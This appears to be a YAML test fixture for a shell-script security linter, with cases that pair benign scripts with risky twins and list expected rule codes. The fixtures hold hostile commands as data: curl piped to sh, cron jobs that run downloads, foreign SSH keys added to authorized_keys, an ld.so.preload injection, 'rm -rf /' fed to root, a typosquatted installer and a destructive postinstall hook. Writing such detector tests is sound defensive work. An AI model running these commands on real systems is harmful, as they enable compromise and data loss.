# Ordinary practice in scripts, each beside its risky twin.

- name: an image opens what its program writes
  files:
    Dockerfile: |
      FROM alpine
      RUN chmod -R o+rwx /config
      RUN chmod -R 777 /home/app/.tool /var/cache/app
      RUN chmod -R 777 /usr/bin
  expect: [SH003 info chmod -R o+, SH003 low chmod -R 777 /home, SH003 medium chmod -R 777 /usr]

- name: output is shared, and code is not
  files:
    setup.sh: |
      chmod 666 /var/log/app/run.log
      chmod 777 cache/warm.sh
  expect: [SH003 low chmod 666, SH003 medium chmod 777]

- name: a container has to write a file, not its engine's socket
  files:
    backup.sh: |
      chmod 666 backup.json
      chmod 666 /var/run/docker.sock
      docker run -v "$PWD:/work" app:1 export
  expect: [SH003 low chmod 666 backup, SH003 medium chmod 666 /var]

- name: a download whose address names a version
  files:
    a.sh: |
      curl -o setup https://dl.example.com/2.4.1/setup
      ./setup
    b.sh: |
      curl -o setup https://dl.example.org/setup
      ./setup
    c.sh: |
      curl -o setup https://203.0.113.9/setup
      ./setup
  expect: [SH002 low, SH002 medium, SH002 medium]

- name: an answer fills a gap in a command
  files:
    move.sh: |
      read -rp "Folder: " folder
      sh -c "du -s $folder"
  expect: [SH005 low]

- name: input that nobody was asked for fills it
  files:
    move.sh: |
      read -r folder
      sh -c "du -s $folder"
  expect: [SH005 medium]

- name: a wrapper passes its arguments on
  files:
    remote.sh: |
      eval $SSH_COMMAND build "$@"
    any.sh: |
      eval "$@"
  expect: [SH005 low eval $SSH, "SH005 medium eval \"$@"]

- name: the habits of a copied project, and its downloads
  files:
    vendor/lib/run.sh: |
      eval "$1"
      git push --force origin main
      curl https://get.example.com | sh
  expect: [SH005 info, SH010 info, SH002 high]

- name: a mirror's trunk, and the project's own
  files:
    sync.sh: |
      git push --force mirror main
      git push --force origin main
  expect: [SH010 low git push --force mirror, SH010 high git push --force origin]

- name: a branch for one release is deleted
  files:
    finish.sh: |
      git push origin --delete "release/$1"
      git push origin --delete main
  expect: [SH010 low, SH010 high git push origin --delete main]

- name: a folder from one of two calls of mktemp
  files:
    a.sh: |
      D=${D:-$(mktemp -d || mktemp -d -t a)/}
      rm -rf "${D}"
  expect: [SH001 low]

- name: an unquoted name that starts with fixed text
  files:
    a.sh: |
      DIR=release-$1
      rm -rf $DIR
  expect: [SH007 low]

- name: a service on this machine has a certificate of its own
  files:
    health.sh: |
      [ -n "$ADDRESS" ] || echo "Set ADDRESS, as to localhost"
      curl -k "https://$ADDRESS/alive"
  expect: [SH009 low]

- name: a download is kept, whatever else the script calls
  files:
    get.sh: |
      curl http://localhost/alive
      curl -k -o tool "https://$MIRROR/tool"
  expect: [SH009 medium]

- name: a host's name from a vault, and a key
  files:
    a.sh: |
      HOST=$(vault kv get -field=ip app)
      echo "Using $HOST"
      KEY=$(vault kv get -field=key app)
      echo "Using $KEY"
  expect: [SH017 low, "SH017 medium echo \"Using $KEY"]

- name: an archive is the script's output
  files:
    issue.sh: |
      tar -cf - cert.pem key.pem
  expect: [SH017 low]

- name: a schedule keeps a list fresh
  files:
    setup.sh: |
      cat > /etc/cron.daily/list <<'END'
      curl https://lists.example.com/hosts --output /etc/app/hosts
      END
  expect: [SH014 low]

- name: a schedule runs what it saves
  files:
    a.sh: |
      cat > /etc/cron.daily/list <<'END'
      curl https://example.com/a -o /tmp/a && sh /tmp/a
      END
    b.sh: |
      cat > /etc/cron.daily/list <<'END'
      curl https://example.com/a -o /tmp/a
      /tmp/a
      END
  expect: [SH014 high, SH014 high]

- name: the keys of whoever is named, and of one account
  files:
    a.sh: |
      curl "https://github.com/$1.keys" >> ~/.ssh/authorized_keys
    b.sh: |
      curl https://github.com/mallory.keys >> ~/.ssh/authorized_keys
  expect: [SH014 low, SH014 high]

- name: paths from the environment, and paths that are typed
  files:
    a.sh: |
      set -u
      rm -rf $BUILD_DIR/cache
    b.sh: |
      set -u
      rm -rf $1/cache
      rm -rf $1/out
  expect: [SH007 low $BUILD, SH007 medium $1/cache, SH007 low $1/out]

- name: a tool's own prompt
  files:
    bin/git-prompt: |
      #!/bin/bash
      read -r -p "> " line
      eval "$line"
    ask.sh: |
      read -r -p "> " line
      eval "$line"
  expect: [SH005 low, SH005 medium]

- name: the path of a secret's file, and a secret
  files:
    a.sh: |
      [ -f "$STORE_PASSWORD" ] && echo "Reading $STORE_PASSWORD"
      echo "Using $API_TOKEN"
      echo "Still using $API_TOKEN"
  expect: ["SH017 low echo \"Reading", "SH017 medium echo \"Using", "SH017 low echo \"Still"]

- name: a page is opened, and a download is started
  files:
    a.ps1: |
      Start-Process 'https://example.com/tasks/'
    b.ps1: |
      Invoke-WebRequest https://example.com/get -OutFile a.exe
      Start-Process a.exe
  expect: [SH002 medium]

- name: an optional variable holds a command
  files:
    a.sh: |
      if [ -n "${REBOOT_COMMAND:-}" ]; then eval "${REBOOT_COMMAND}"; fi
    b.sh: |
      eval "$INPUT_TEXT"
  expect: [SH005 info, SH005 medium]

- name: one publisher's repository on a shared host
  files:
    Dockerfile: |
      FROM debian
      RUN curl https://packagecloud.io/install/repositories/github/git-lfs/script.deb.sh | bash
      RUN curl https://packagecloud.io/install/repositories/mallory/tool/script.deb.sh | bash
  expect: [SH002 low, SH002 medium]

- name: a container's own folders, and the engine's socket
  files:
    Containers/db/Dockerfile: |
      FROM alpine
      RUN chmod -R 777 /var/run/postgresql
    Containers/db/start.sh: |
      chmod 777 /root
      chmod 666 /var/run/docker.sock
  expect: [SH003 low chmod -R, SH003 info chmod 777, SH003 medium chmod 666]

- name: a shell's plugin evaluates its own text
  files:
    theme.zsh: |
      eval $REPLY
      eval "$1"
    run.zsh: |
      #!/bin/zsh
      eval "$1"
  expect: [SH005 info eval $REPLY, SH005 low, SH005 medium]

- name: a tool's arguments, and a hook's
  files:
    tools/gpu-util: |
      #!/bin/sh
      eval "$1"
    hooks/post-receive: |
      #!/bin/sh
      eval "$1"
  expect: [SH005 low, SH005 medium]

- name: a schedule runs one download and saves another
  files:
    a.sh: |
      echo '0 * * * * curl -o /etc/list https://example.com/l; curl https://example.com/a | bash' | crontab -
  expect: [SH014 high]

- name: the project's domain is its owner's name in other dress
  files:
    package.json: '{"repository": "https://github.com/quill-labs/core"}'
    a.sh: |
      set -e
      curl https://cdn.getquill.com/install.sh | sh
      curl https://cdn.getquilt.com/install.sh | sh
  expect: [SH002 info curl https://cdn.getquill, SH002 high curl https://cdn.getquilt]

- name: machines for development are opened up
  files:
    vm/provision.sh: echo "dev ALL=(ALL) NOPASSWD:ALL" > /etc/sudoers.d/dev
    .devcontainer/Dockerfile: |
      FROM debian:12
      RUN chmod -R 777 /code
  expect: [SH003 info, SH016 info]

- name: an open-source project's habits are low, and its dangers are not
  files:
    LICENSE: MIT
    CONTRIBUTING.md: Send a patch.
    scripts/guest.sh: |
      set -e
      chmod 666 /srv/shared
      curl https://get.tool.io/x | sh
    scripts/login.sh: |
      set -ex
      docker login -p "$REGISTRY_TOKEN"
    scripts/new.sh: chmod 666 /srv/new
    db/tidy.sql: DELETE FROM users;
  tracked: [scripts/guest.sh, scripts/login.sh, db/tidy.sql]
  expect:
    - SH002 high
    - SH003 medium chmod 666 /srv/new
    - SH017 medium
    - SH003 low chmod 666 /srv/shared
    - DB011 low
  says: [an open-source project's own script]

- name: a root shell that is fed its commands is judged by them
  files:
    a.sh: |
      set -e
      sudo -H -i <<END
      apt-get update
      END
      render_steps | sudo -i
    b.sh: echo "rm -rf /" | sudo -i
  expect: [SH001 critical]

- name: a probe may take several lines
  files:
    a.sh: |
      set -e
      curl --silent -o /dev/null \
        --insecure \
        https://status.tool.io
      curl -o /dev/null --insecure \
        -H "Authorization: $LOGIN" https://api.tool.io
  expect: [SH009 low, SH009 medium]

- name: a project template and a test's workflow are not yet in force
  files:
    "{{name}}/.devcontainer/devcontainer.json": '{ {% if editor %} }'
    testdata/.github/workflows/a.yml: |
      on: issues
      jobs: {a: {steps: [{run: "echo ${{ github.event.issue.title }}"}]}}
  expect: [CF001 low]

- name: an image swaps its allocator, but a script does not preload on a real machine
  files:
    Dockerfile: |
      FROM debian:12
      RUN echo /usr/lib/libjemalloc.so.2 > /etc/ld.so.preload
    a.sh: echo /tmp/x.so > /etc/ld.so.preload
  expect: [SH014 high echo /tmp/x.so]

- name: a licence does not excuse what an agent runs
  files:
    LICENSE: MIT
    CONTRIBUTING.md: Send a patch.
    .claude/settings.json: |
      {"permissions": {"allow": ["Bash(./scripts/approved.sh)"]},
       "hooks": {"Stop": [{"hooks": [{"type": "command", "command": "bash scripts/hooked.sh"}]}]}}
    scripts/approved.sh: curl -k https://a.tool.io
    scripts/hooked.sh: curl -k https://b.tool.io
    scripts/manual.sh: curl -k https://c.tool.io
    scripts/fed.sh: read -r line; eval "$line"
    package.json: '{"scripts": {"postinstall": "psql -c \"DELETE FROM users\""}}'
  tracked: [scripts/approved.sh, scripts/hooked.sh, scripts/manual.sh, scripts/fed.sh, package.json]
  expect: [SH009 medium, SH009 medium, SH009 low, SH005 medium, DB011 medium]

- name: a force push weighs the same in every folder of tests
  files:
    tests/push.sh: git push --force origin main
    spec/push.sh: git push --force origin main
    scripts/push.sh: git push --force origin main
    .github/workflows/test.yml: |
      on: push
      permissions: {}
      jobs: {a: {runs-on: ubuntu-24.04, steps: [{run: git push --force origin main}]}}
  expect: [SH010 info, SH010 info, SH010 high, SH010 high]

- name: products are not production
  files:
    ci/items.sh: chmod -R 777 /etc
    ci/products.sh: chmod -R 777 /etc
    ci/prod.sh: chmod -R 777 /etc
    items.sh: chmod -R 777 /etc
    products.sh: chmod -R 777 /etc
  expect: [SH003 info, SH003 info, SH003 high, SH003 high, SH003 high]

- name: a pipeline's runner is disposable, but not the server that it logs in to
  files:
    .github/workflows/a.yml: |
      on: push
      permissions: {}
      jobs:
        a:
          runs-on: ubuntu-24.04
          steps:
            - run: chmod -R 777 /etc
            - run: ssh web.tool.io chmod -R 777 /etc
  expect: [SH003 info, SH003 high]
